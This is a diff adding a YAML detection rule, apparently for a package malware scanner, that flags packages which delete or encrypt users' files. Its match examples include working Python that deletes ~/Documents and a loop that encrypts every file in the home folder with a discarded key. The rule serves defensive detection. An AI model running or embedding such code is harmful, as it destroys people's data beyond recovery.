@@ -1,0 +1,33 @@
+id: damage/wipe
+severity: critical
+summary: Deletes or encrypts the user's files
+description: >
+  The target is a home folder, a drive or a system folder, not something that the
+  package made.
+message: Destroys files at {target}
+risk: 1
+when:
+  - {effect: file.delete, target: path.precious not:overridable, phase: unasked, malware: 0.9}
+  - {effect: process.start, target: command.wipe, phase: unasked, malware: 0.9}
+  - {effect: file.write, data: encrypted file.listing, source: path.root, malware: 0.85}
+  - {effect: file.write, data: encrypted file.listing not:argument, phase: unasked, malware: 0.8}
+  - {effect: file.delete, target: path.precious known not:overridable, malware: 0.6}
+advice:
+  - Restore the files from a backup.
+matches:
+  - pkg.py: |
+      import os, shutil
+      shutil.rmtree(os.path.expanduser("~/Documents"))
+  - lock.py: |
+      import os
+      from cryptography.fernet import Fernet
+      def lock():
+          for folder, _, names in os.walk(os.path.expanduser("~")):
+              for name in names:
+                  path = os.path.join(folder, name)
+                  locked = Fernet(Fernet.generate_key()).encrypt(open(path, "rb").read())
+                  open(path, "wb").write(locked)
+spares:
+  - setup.py: |
+      import os, shutil
+      shutil.rmtree(os.path.join(os.path.dirname(__file__), "build"))
